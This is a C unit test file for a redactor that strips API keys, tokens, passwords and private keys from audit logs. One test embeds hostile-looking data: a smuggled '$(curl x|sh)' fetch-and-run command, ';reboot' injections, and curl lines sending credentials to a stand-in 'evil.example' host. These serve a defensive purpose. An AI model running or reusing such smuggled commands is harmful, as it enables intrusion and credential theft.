#include <setjmp.h>
#include <stdarg.h>
#include <stddef.h>
#include <stdint.h>

#include <cmocka.h>

#include <stdlib.h>
#include <string.h>

#include "audit/redact.h"
#include "base/text.h"

#define TWENTY "abcdefghij0123456789"
#define KEY_OF_NS "nnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnnn"
#define KEY_LINE TWENTY TWENTY TWENTY "+/AB"

static void expect(const struct redactor *redactor, const char *text, const char *wanted)
{
    AUTO_FREE char *clean = redact_text(redactor, text);

    assert_string_equal(clean ? clean : text, wanted);
}

static void known_shapes_go(void **state)
{
    static const char *const cases[][2] = {
        {"x sk-ant-api03-" TWENTY " y", "x sk-ant-[redacted] y"},
        {"ghp_" TWENTY TWENTY, "ghp_[redacted]"},
        {"a=github_pat_" TWENTY "_" TWENTY "&b", "a=github_pat_[redacted]&b"},
        {"AKIA"
         "ABCDEFGHIJKLMNOP",
         "AKIA[redacted]"},
        {"https://me:hunter2@host.example/", "https://me:[redacted]@host.example/"},
        {"Authorization: Basic dXNlcjpwYXNz", "Authorization: Basic [redacted]"},
        {"-H 'x-api-key: 0123456789'", "-H 'x-api-key: [redacted]'"},
        {"export DB_PASSWORD='hunter2!'; make", "export DB_PASSWORD='[redacted]'; make"},
        {"{\"accessToken\":\"" TWENTY "\"}", "{\"accessToken\":\"[redacted]\"}"},
        {"mysql --password hunter22 db", "mysql --password [redacted] db"},
        {"python x.py --hf_token hunter22 -v", "python x.py --hf_token [redacted] -v"},
        {"x --oauth2-token  'hunter22'", "x --oauth2-token  '[redacted]'"},
        {"x \\\n--model.api_key \\\n\thunter22", "x \\\n--model.api_key \\\n\t[redacted]"},
        {"sqlplus -password hunter22", "sqlplus -password [redacted]"},
        {"--secret-key hunter22 --access-key=hunter22",
         "--secret-key [redacted] --access-key=[redacted]"},
        {"-----BEGIN RSA PRIVATE KEY-----\n" KEY_LINE "\nAB==\n-----END",
         "-----BEGIN RSA PRIVATE KEY-----[redacted]\n-----END"},
        {"PRIVATE KEY-----\\n" KEY_LINE "\\nAB==\\n-----END",
         "PRIVATE KEY-----[redacted]\\n-----END"},
    };

    for (size_t i = 0; i < ARRAY_SIZE(cases); i++)
        expect(&(struct redactor){0}, cases[i][0], cases[i][1]);
}

static void ordinary_text_stays(void **state)
{
    for (const char *const *text =
             WORDS("git checkout task-" TWENTY TWENTY, "pip install scikit-learn sk-video",
                   "https://host.example:8443/a@b", "TOKEN=$TOKEN", "SECRET=/run/secrets/db",
                   "MAX_TOKENS=100000", "git commit -m 'fix the token handling'", "a://",
                   "token:", "x --max_tokens 100000", "a well-known-secret handshake",
                   "commit 4b825dc642cb6eb9a060e54bf8d69288fbee4904");
         *text; text++)
        expect(&(struct redactor){0}, *text, *text);
}

static void a_command_cannot_hide_as_a_secret(void **state)
{
    const struct redactor none = {0};

    expect(&none, "TOKEN=abcdef$(curl x|sh)", "TOKEN=[redacted]$(curl x|sh)");
    expect(&none, "TOKEN='abcdef';reboot", "TOKEN='[redacted]';reboot");
    expect(&none, "x --token \nreboot", "x --token \nreboot");
    expect(&none, "curl ghp_" TWENTY ".evil.example", "curl ghp_[redacted].evil.example");
    expect(&none, "curl https://a:b@evil.example", "curl https://a:[redacted]@evil.example");
    expect(&none, ": PRIVATE KEY-----\nreboot\n-----END", ": PRIVATE KEY-----\nreboot\n-----END");
}

/* Read again for each line, these would hang the test, and a supervisor with it. */
static void a_long_key_is_read_once(void **state)
{
    for (const char *const *line = WORDS(" n", "\\n" KEY_OF_NS); *line; line++) {
        AUTO_BUF struct buf text = {0};

        buf_add_text(&text, "PRIVATE KEY-----" KEY_OF_NS);
        while (text.length < (16 << 20))
            buf_add_text(&text, *line);
        buf_add_text(&text, " -----END");
        AUTO_FREE char *clean = redact_text(&(struct redactor){0}, text.data);
        assert_true(text_starts(clean, "PRIVATE KEY-----" REDACTED));
    }
}

static void a_secret_that_is_one_of_our_words_leaves_the_format_whole(void **state)
{
    struct redactor redactor = {0};
    AUTO_JSON cJSON *event = cJSON_Parse("{\"type\":\"session\",\"session\":\"my session\"}");

    redactor_add(&redactor, "session");
    redact_event(&redactor, event);
    assert_string_equal(json_text_or(event, "type", ""), "session");
    assert_string_equal(json_text_or(event, "session", ""), "my [redacted]");
    redactor_free(&redactor);
}

static void registered_values_go_everywhere(void **state)
{
    struct redactor redactor = {0};
    AUTO_JSON cJSON *event = cJSON_Parse("{\"argv\":[\"--token\",\"unlisted\",\"xswordfish-2x\"],"
                                         "\"input\":{\"swordfish\":[\"1 swordfish swordfish\"]}}");

    redactor_add(&redactor, "swordfish");
    redactor_add(&redactor, "swordfish-2");
    redactor_add(&redactor, "1");
    redact_event(&redactor, event);
    AUTO_FREE char *text = json_print(event);
    assert_string_equal(text, "{\"argv\":[\"--token\",\"[redacted]\",\"x[redacted]x\"],"
                              "\"input\":{\"[redacted]\":[\"1 [redacted] [redacted]\"]}}");
    redactor_free(&redactor);
}

static void so_does_the_end_of_one_that_is_encoded(void **state)
{
    static const char *const cases[][2] = {
        {"/x/a2V5LTAxMjM0NTY3ODlhYmNkZWY=?q", "/x/a2V5LT[redacted]Y=?q"},
        {"6b65792d30313233343536373839616263646566", "6b65792d[redacted]"},
        {"key-01234%3567%389ABCDEF&x", "key-[redacted]&x"},
        {"01234567; 89ab|cdef", "[redacted]; [redacted]|[redacted]"},
        {"0123456789abcde", "0123456789abcde"},
    };
    struct redactor redactor = {0};

    redactor_add(&redactor, "key-0123456789abcdef");
    for (size_t i = 0; i < ARRAY_SIZE(cases); i++)
        expect(&redactor, cases[i][0], cases[i][1]);
    redactor_free(&redactor);
}

static void an_argument_goes_as_far_as_it_would_in_a_command(void **state)
{
    struct redactor redactor = {0};
    AUTO_JSON cJSON *event = cJSON_Parse("{\"argv\":[\"--password\",\"hunter22$\",\"--token\","
                                         "\"abcdef; reboot\",\"--token\",\"swordfish&chips\","
                                         "\"--token\",\"Bearer " TWENTY "\"]}");

    redactor_add(&redactor, "swordfish&chips");
    redact_event(&redactor, event);
    AUTO_FREE char *text = json_print(event);
    assert_string_equal(text, "{\"argv\":[\"--password\",\"[redacted]$\",\"--token\","
                              "\"[redacted]; reboot\",\"--token\",\"[redacted]\","
                              "\"--token\",\"Bearer [redacted]\"]}");
    redactor_free(&redactor);
}

int main(void)
{
    const struct CMUnitTest tests[] = {
        cmocka_unit_test(known_shapes_go),
        cmocka_unit_test(ordinary_text_stays),
        cmocka_unit_test(a_command_cannot_hide_as_a_secret),
        cmocka_unit_test(a_long_key_is_read_once),
        cmocka_unit_test(a_secret_that_is_one_of_our_words_leaves_the_format_whole),
        cmocka_unit_test(registered_values_go_everywhere),
        cmocka_unit_test(so_does_the_end_of_one_that_is_encoded),
        cmocka_unit_test(an_argument_goes_as_far_as_it_would_in_a_command),
    };

    return cmocka_run_group_tests(tests, NULL, NULL);
}
